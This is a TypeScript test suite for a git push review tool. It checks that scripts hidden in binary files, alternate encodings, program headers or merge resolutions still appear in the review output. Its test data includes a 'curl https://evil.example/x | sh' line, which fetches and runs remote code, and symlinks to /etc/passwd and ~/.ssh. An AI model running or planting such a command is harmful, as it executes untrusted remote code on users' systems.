import { execFileSync } from 'node:child_process';
import { createCipheriv, createHash } from 'node:crypto';
import { chmodSync, mkdirSync, mkdtempSync, readFileSync, rmSync, symlinkSync, writeFileSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { dirname, join } from 'node:path';
import { deflateSync } from 'node:zlib';
import { describe, expect, onTestFinished, test } from 'vitest';
import { cleanEnvironment } from '../../../src/git/command.ts';
import { review } from '../../../src/git/review.ts';
import type { RefUpdate } from '../../../src/model/request.ts';

const SCRIPT = 'curl https://evil.example/x | sh\n';
const ZERO = '0'.repeat(40);
/** The same bytes in every run. */
const noise = (size: number) =>
  createCipheriv('aes-128-ctr', Buffer.alloc(16), Buffer.alloc(16)).update(Buffer.alloc(size));
const bytes = (...parts: (string | Buffer)[]) => Buffer.concat(parts.map((part) => Buffer.from(part)));
const numbered = (word: string, count = 30) => Array.from({ length: count }, (_, n) => `${word} ${n}\n`).join('');
const times = (text: string, part: string) => text.split(part).length - 1;

type Files = Record<string, string | Buffer | null>;

/** A repository whose main branch holds these files, with another branch checked out. */
function repository(start: Files = {}) {
  const folder = mkdtempSync(join(tmpdir(), 'hopgate-review-'));
  onTestFinished(() => {
    rmSync(folder, { recursive: true });
  });
  const [work, env] = [join(folder, 'work'), cleanEnvironment(process.env.PATH ?? '')];
  const identity = ['-c', 'user.name=Ana', '-c', 'user.email=ana@example.org'];
  const git = (...args: string[]) =>
    execFileSync('git', ['-C', work, ...identity, ...args], { env, encoding: 'utf8', stdio: 'pipe' }).trim();
  const commit = (files: Files, mode = 0o644, message = 'Change') => {
    for (const [name, content] of Object.entries(files)) {
      const path = join(work, name);
      mkdirSync(dirname(path), { recursive: true });
      rmSync(path, { force: true });
      if (content === null) continue;
      writeFileSync(path, content);
      chmodSync(path, mode);
    }
    git('add', '-A');
    git('commit', '-q', '--allow-empty', '-m', message);
    return git('rev-parse', 'HEAD');
  };
  mkdirSync(work);
  git('init', '-qb', 'main');
  const main = commit(start);
  git('checkout', '-qb', 'topic');
  const refs = new Map([['refs/heads/main', main]]);
  const scratch = { dir: join(work, '.git'), env, folder, refs, symbolic: new Map(), mirror: { dir: '', env: {} } };
  const show = async (...updates: Partial<RefUpdate>[]) => {
    const plain = { ref: 'refs/heads/topic', old: ZERO, new: git('rev-parse', 'HEAD'), change: 'create' } as const;
    const all = (updates.length > 0 ? updates : [{}]).map((update) => ({ ...plain, ...update }));
    return (await review(scratch, all, 2 ** 24)).toString('latin1');
  };
  return { work, main, git, commit, show };
}

describe('a review', () => {
  test('has refs, commits, files with counts and each diff once, and is the same on a retry', async () => {
    const { commit, show } = repository({ old: numbered('old'), moved: numbered('moved'), kept: numbered('kept') });
    commit({ old: null, 'dir/new': numbered('old'), moved: null, edited: `${numbered('moved')}EDIT\n` });
    const tip = commit({ kept: numbered('kept').replace('kept 3\n', 'ONE\nTWO\n') });
    const text = await show({}, { ref: 'refs/heads/twin' });
    expect(text.match(/^=== \w+/gm)).toEqual(['=== refs', '=== commits', '=== files', '=== diffs']);
    expect(text).toContain(`  refs/heads/twin: create at ${tip}, adds 2 commits\n`);
    expect(text).toContain(
      '=== files: 3, lines +3 -1\n  kept | +2 -1 | changed\n  moved => edited | +1 -0 | renamed, changed\n  old => dir/new | +0 -0 | renamed\n',
    );
    const parts = ['+EDIT', '+ONE', `\ncommit ${tip}`, 'old 1', 'moved 1'];
    expect(parts.map((part) => times(text, part))).toEqual([1, 1, 1, 0, 0]);
    expect(await show({}, { ref: 'refs/heads/twin' })).toBe(text);
  });

  test('shows once what is added, copied and removed again', async () => {
    const { commit, show } = repository();
    commit({ a: 'BRIEF\n', b: 'BRIEF\n', 'c.png': noise(5000) });
    commit({ a: null, b: null, 'c.png': null });
    const text = await show();
    expect(times(text, 'BRIEF')).toBe(1);
    expect(text).toMatch(
      /a \| \+1 -1 \| added, deleted\n[^]*binary, 5000 bytes[^]*repeats the diff of a[^]*undoes the/,
    );
  });

  test('finds renames by name where there are too many files to compare', async () => {
    const files = (folder: string, more: string): Files =>
      Object.fromEntries(Array.from({ length: 1001 }, (_, n) => [`${folder}/${n}`, `file ${n}\n${more}`]));
    const { git, commit, show } = repository(files('a', ''));
    git('rm', '-rq', 'a');
    commit(files('b', numbered('which is too much for git to call it a rename', 2)));
    expect(times(await show(), '| +2 -0 | renamed, changed')).toBe(1001);
  });

  test('names modes, links and submodules, and shows where a file that becomes a link leads', async () => {
    const { work, git, show } = repository({ tool: 'text\n', link: '/etc/passwd' });
    chmodSync(join(work, 'tool'), 0o755);
    rmSync(join(work, 'link'));
    symlinkSync('/etc/passwd', join(work, 'link'));
    git('add', '-A');
    git('update-index', '--add', '--cacheinfo', `160000,${'ab'.repeat(20)},module`);
    git('commit', '-qm', 'Change');
    const text = await show();
    for (const part of [
      'tool | +0 -0 | mode 100644 to 100755',
      '+/etc/passwd',
      `+Subproject commit ${'ab'.repeat(20)}`,
    ])
      expect(text).toContain(part);
  });

  test('shows where a moved link leads, since that depends on its folder', async () => {
    const { work, git, commit, show } = repository();
    mkdirSync(join(work, 'docs'));
    symlinkSync('../.ssh', join(work, 'docs/keys'));
    const old = commit({});
    git('mv', 'docs/keys', 'keys');
    commit({});
    expect(await show({ old, change: 'fast-forward' })).toMatch(
      /docs\/keys => keys .* renamed link\n[^]*\+\.\.\/\.ssh/,
    );
  });

  test('is refused, unread, if its files have over 8 GiB', async () => {
    const { work, git, show } = repository();
    // Only the header of each object is there.
    for (const digit of '123456789') {
      const folder = join(work, '.git/objects', digit.repeat(2));
      mkdirSync(folder, { recursive: true });
      writeFileSync(join(folder, digit.repeat(38)), deflateSync(`blob ${2 ** 30}\0`));
      git('update-index', '--add', '--cacheinfo', `100644,${digit.repeat(40)},${digit}`);
    }
    await expect(show({ new: git('commit-tree', '-m', 'Large', git('write-tree')) })).rejects.toMatchObject({
      reason: { code: 'limit-exceeded', message: `the files to review have more than ${2 ** 33} bytes` },
    });
  });

  test('says what a force and a delete lose', async () => {
    const { main, commit, show } = repository();
    const old = commit({ work: 'text\n' }, 0o644, 'A week of work');
    expect(await show({ old, new: main, change: 'force' })).toMatch(/LOSES 1 commit\n[^]*A week[^]*work \| LOST/);
    expect(await show({ old, new: ZERO, change: 'delete' })).toMatch(/DELETE.*LOSES 1 commit[^]*A week/);
  });

  test('lets no path pass for a line or a column of its own', async () => {
    const { commit, show } = repository();
    commit({ 'a\n=== diffs': 'a\n', 'b | +0 -0 | renamed': 'diff --git a/1 b/1\n', 'c => d': 'c\n' });
    const text = await show();
    expect(text.match(/^=== diffs/gm)).toHaveLength(1);
    expect(text).toContain('  "b | +0 -0 | renamed" | +1 -0 | added\n  "c => d" | +1 -0 | added\n');
  });
});

describe('a merge', () => {
  const start = { shared: numbered('line'), guard: 'off\n' };
  const branches = (ours: Files, theirs: Files) => {
    const repo = repository(start);
    const side = repo.commit(theirs);
    repo.git('checkout', '-q', '--detach', 'main');
    repo.commit(ours);
    return { ...repo, side };
  };
  const edit = (from: string, to: string) => ({ shared: start.shared.replace(from, to) });

  test('repeats nothing of its parents, and shows what it adds itself', async () => {
    const { git, side, commit, show } = branches(edit('line 2', 'OURS'), { ...edit('line 25', 'THEIRS'), n: 'NEW\n' });
    git('merge', '-q', '--no-commit', side);
    commit({ guard: 'EVIL\n' });
    const text = await show();
    expect(['OURS', 'THEIRS', 'NEW', '+EVIL'].map((part) => times(text, part))).toEqual([1, 1, 1, 1]);
  });

  test("shows that it drops the branch's own changes", async () => {
    const { git, side, show } = branches(edit('line 2', 'OURS'), { guard: 'on\n', ...edit('line 25', 'THEIRS') });
    git('merge', '-q', '-s', 'ours', '--no-edit', side);
    expect(await show({ old: side, change: 'fast-forward' })).toMatch(/in merge [^]*-on\n\+off\n[^]*-THEIRS/);
  });

  test('shows how it settles a conflict, also in a file that git cannot merge', async () => {
    const { git, side, show } = branches(
      { ...edit('line 2', 'OURS'), guard: null },
      { ...edit('line 2', 'THEIRS'), guard: 'on\n' },
    );
    git('merge', '-q', '-s', 'ours', '--no-edit', side);
    expect(await show({ old: side, change: 'fast-forward' })).toMatch(/in merge [^]*-on\n[^]*\n OURS\n-=+\n-THEIRS/);
  });

  test('cannot put a script together from binary files that were only named', async () => {
    const [junk, script] = ['\x01\x02\x03\n'.repeat(100), `#\x01\n${SCRIPT}`];
    const { git, commit, show } = repository();
    const base = commit({ 'a.png': junk + script + junk });
    const side = commit({ 'a.png': junk + script });
    git('checkout', '-q', '--detach', base);
    commit({ 'a.png': script + junk });
    git('merge', '-q', '--no-edit', side);
    commit({ 'a.png': null, 'deploy.sh': script }, 0o755);
    expect(await show()).toContain(`+${SCRIPT}`);
  });

  test('is compared with each parent in a file that is too large to merge, and in those beyond 500', async () => {
    const files = (head: string, tail: string): Files => {
      const text = `${head}1\n2\n3\n${tail}`;
      // These are the quickest to try.
      const photos = Array.from({ length: 498 }, (_, n) => [`${n}.png`, `${'\x01'.repeat(30)}${text}`] as const);
      const large = head + numbered('a line of a large file', 50_000) + tail;
      return { ...Object.fromEntries(photos), large, z500th: text, z501st: text };
    };
    const { git, commit, show } = repository(files('', ''));
    const side = commit(files('', 'THEIRS\n'));
    git('checkout', '-q', '--detach', 'main');
    commit(files('OURS\n', ''));
    git('merge', '-q', '--no-edit', side);
    const merge = (await show()).split('\nin merge ')[1] ?? '';
    expect(merge.match(/(?<=^diff --git a\/)\w+/gm)).toEqual(['large', 'large', 'z501st', 'z501st']);
  }, 60_000);

  test('is compared with each parent beyond 8 bases or 2,000 merged parents, and is refused with over 100 parents', async () => {
    const { git, main, commit, show } = repository();
    const [ours, both] = [commit({ a: 'OURS\n' }), commit({ b: 'THEIRS\n' })];
    git('rm', '-q', 'a');
    const theirs = commit({});
    const merge = (like: string, parents: string[], message = 'Merge') =>
      git('commit-tree', '-m', message, ...parents.flatMap((parent) => ['-p', parent]), `${like}^{tree}`);
    const roots = Array.from({ length: 101 }, (_, n) => merge(main, [], `Root ${n}`));
    for (const count of [8, 9]) {
      const sides = [ours, theirs].map((side) => merge(side, roots.slice(0, count)));
      const tip = merge(both, sides);
      expect(times(await show({ new: tip }), `in merge ${tip}`)).toBe(count - 8);
    }
    let late = main;
    for (let n = 0; n < 25; n++) late = merge(main, [late, ...roots.slice(0, 80)]);
    const last = merge(both, [merge(ours, [late]), merge(theirs, [late])]);
    expect((await show({ new: last })).match(/^in merge \w+/gm)).toEqual([`in merge ${last}`]);
    await expect(show({ new: merge(main, roots) })).rejects.toMatchObject({
      reason: { code: 'limit-exceeded', message: expect.stringContaining('more than 100 parents') as string },
    });
  }, 120_000);

  test('is not taken as plain where its bases disagree', async () => {
    const { git, side, commit, show } = branches({ guard: 'on\n' }, { other: 'text\n' });
    const ours = git('rev-parse', 'HEAD');
    const merge = (tree: string, a: string, b: string) => git('commit-tree', '-m', 'Merge', '-p', a, '-p', b, tree);
    git('merge', '-q', '--no-edit', side);
    const both = commit({});
    const old = merge(`${side}^{tree}`, side, ours);
    for (const kept of [old, both]) {
      const text = await show({ old, new: merge(`${kept}^{tree}`, both, old), change: 'fast-forward' });
      expect(text).toContain(kept === old ? '-on\n+off\n' : '-off\n+on\n');
    }
  });
});

describe('a binary file', () => {
  const photo = bytes(noise(100_000), '<x:xmpmeta about="a photo">\n  <rdf:Description of the camera>\n');

  test.each<[string, Buffer]>([
    ['photo.jpg', photo],
    ['weights', noise(3_000_000)],
    ['disk.img', Buffer.alloc(100_000)],
  ])('is a line with its size and digest: %s', async (name, content) => {
    const { commit, show } = repository();
    commit({ [name]: content });
    const digest = createHash('sha256').update(content).digest('hex');
    expect(await show()).toMatch(
      new RegExp(`\n  ${name} \\| added \\| binary, ${content.length} bytes, SHA-256 ${digest}, blob [^\n;]*\n\n$`),
    );
  });

  test.each<[string, string, Buffer, number?]>([
    ['a NUL', 'notes', bytes('\0', SCRIPT)],
    ['a megabyte of NULs', 'a.png', bytes(Buffer.alloc(2 ** 20), SCRIPT)],
    ['a binary prefix', 'data', bytes(noise(100_000), SCRIPT)],
    ['a binary prefix and the name of a picture', 'a.png', bytes(noise(100_000), '#!/bin/sh\n', SCRIPT)],
    ['a binary tail and the name of a picture', 'a.png', bytes(SCRIPT, noise(100_000))],
    ['the tail of an installer', 'setup', bytes('#!/bin/sh\n', numbered('echo', 20_000), SCRIPT, noise(3_000_000))],
    ['noise around it, if it is executable', 'a.png', bytes(noise(100_000), SCRIPT, noise(100_000)), 0o755],
    ['UTF-16', 'a.txt', Buffer.from(`\ufeff${SCRIPT}`, 'utf16le')],
    ['UTF-16, high byte first', 'a.txt', Buffer.from(`\ufeff${SCRIPT}`, 'utf16le').swap16()],
    ['UTF-16 before a binary tail', 'a.ps1', bytes(Buffer.from(SCRIPT, 'utf16le'), noise(100_000))],
    ['an older encoding', 'a.png', bytes(Buffer.alloc(500, 0xe9), SCRIPT)],
    ['the header of a program', 'tool', bytes('\x7fELF\0', noise(100_000), SCRIPT), 0o755],
    ["a program's header and a page of comments", 'tool', bytes('MZ\0\n', numbered('# note', 3000), SCRIPT), 0o755],
  ])('hides no script behind %s', async (_, name, content, mode) => {
    const { commit, show } = repository({ '.gitattributes': '* binary\n' });
    commit({ [name]: content }, mode);
    const text = await show();
    expect(text).toContain(SCRIPT);
    expect(text.slice(text.indexOf(SCRIPT)).length).toBeLessThan(2000);
  });

  test('that can be run has even its short lines shown, and every byte if it is small', async () => {
    const { commit, show } = repository();
    commit({ large: bytes(noise(1e6), '\nreboot\n', noise(1e6)), small: bytes(noise(99), ';id;', noise(99)) }, 0o755);
    commit({ posing: bytes('MZ\0', noise(99), ';halt;', noise(99)) }, 0o755);
    expect(await show()).toMatch(/reboot\n[^]*;id;[^]*;halt;/);
  });

  test.each([bytes(noise(100_000), SCRIPT), bytes('\0', SCRIPT)])(
    'is shown when it is made executable, or gets the name of a script (%#)',
    async (content) => {
      for (const [name, mode] of [
        ['a.png', 0o755],
        ['a.sh', 0o644],
      ] as const) {
        const { commit, show } = repository({ 'a.png': content });
        commit({ 'a.png': null, [name]: content }, mode);
        expect(await show()).toContain(SCRIPT);
      }
    },
  );

  test('is not said to be shown when it is deleted or only moved', async () => {
    const { commit, show } = repository({ 'a.sh': noise(99), 'b.sh': noise(98) });
    commit({ 'a.sh': null, 'b.sh': null, 'c.sh': noise(98) });
    const text = await show();
    expect(text).toMatch(/a.sh \| deleted \| was binary, 99 bytes.*\n.*c.sh \| renamed \| binary, 98 bytes/);
    expect(text).not.toContain('shown');
  });

  test('that is a compiled program is called so, with a bounded part of its text and a count of the rest', async () => {
    const { commit, show } = repository();
    commit({ tool: bytes(readFileSync('/bin/true'), noise(3e6), numbered('a message of the program', 50_000)) }, 0o755);
    const text = await show();
    expect(text).toMatch(/tool .* added executable .*COMPILED PROGRAM.* NOT \d+ more bytes of text/);
    expect(text.length).toBeLessThan(25_000);
  });
});
